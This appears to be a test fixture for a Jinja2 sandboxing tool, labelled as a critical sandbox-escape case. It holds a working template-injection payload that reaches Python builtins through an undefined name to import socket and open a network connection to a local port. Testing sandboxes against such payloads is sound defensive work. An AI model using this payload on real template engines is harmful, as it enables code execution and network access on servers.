# ---
# title: Connect through the object that stands for an undefined name
# class: sandbox-escape
# severity: critical
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [network]}
# ---
{% set socket = missing.__init__.__globals__.__builtins__.__import__("socket") %}
{{ socket.socket().connect(("127.0.0.1", 9000)) }}
